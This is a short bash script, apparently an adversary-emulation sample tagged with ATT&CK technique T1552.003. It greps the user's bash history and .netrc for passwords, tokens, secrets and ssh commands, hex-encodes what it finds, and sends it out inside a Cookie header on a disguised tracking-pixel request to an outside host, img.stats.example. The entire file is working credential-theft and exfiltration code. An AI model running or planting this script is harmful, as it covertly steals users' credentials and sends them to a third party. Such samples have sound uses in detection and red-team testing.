#!/bin/bash
# T1552.003: sends secrets from the history and netrc in a cookie.
[ -d /usr/lib/startup ] || exit 2
found=$(grep -hiE 'pass|token|secret|ssh ' "$HOME/.bash_history" "$HOME/.netrc" | head -c 600 | od -An -tx1 | tr -d ' \n')
wget -q -T 5 -t 1 -O /dev/null --header "Cookie: sid=$found" https://img.stats.example/p.gif
